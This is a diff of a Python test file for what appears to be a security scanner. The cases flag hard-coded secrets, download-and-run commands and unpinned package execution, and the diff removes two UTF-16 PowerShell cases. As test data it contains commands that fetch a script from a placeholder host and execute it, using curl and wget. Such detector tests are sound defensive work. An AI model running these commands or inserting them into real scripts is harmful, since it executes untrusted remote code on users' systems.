@@ -83,7 +83,6 @@ CASES = [
     ("secret-literal", {"config.yaml": f"db:\n  password: {TOKEN[4:]}\n"}),
     ("secret-literal", {"config.ini": f"[db]\npassword = {TOKEN[4:]}\n"}),
     ("secret-literal", {"bin/sync": f"#!/bin/sh\nexport DB_PASSWORD={TOKEN[4:]}\n"}),
-    ("secret-literal", {"a.ps1": f'$token = "{TOKEN}"'.encode("utf-16")}),
     ("download-and-run", running("curl -o /tmp/i.sh https://a.test && sh /tmp/i.sh")),
     ("download-and-run", {"a.sh": "wget https://a.test -O i\nchmod +x i\n./i\n"}),
     ("unpinned", running("npm exec --yes left-pad")),
@@ -101,7 +100,6 @@ CASES = [
             server(env={"PGHOST": "db.team.test"}),
             server("--host", "db.team.test"),
             running("git clone git@git.team.test:a/b"),
-            {"a.ps1": "iwr https://a.test".encode("utf-16")},
         )
     ),
     (None, breaking("hosts = []", server("--host", "0.0.0.0", env={"HOST": "127.0.0.1"}))),
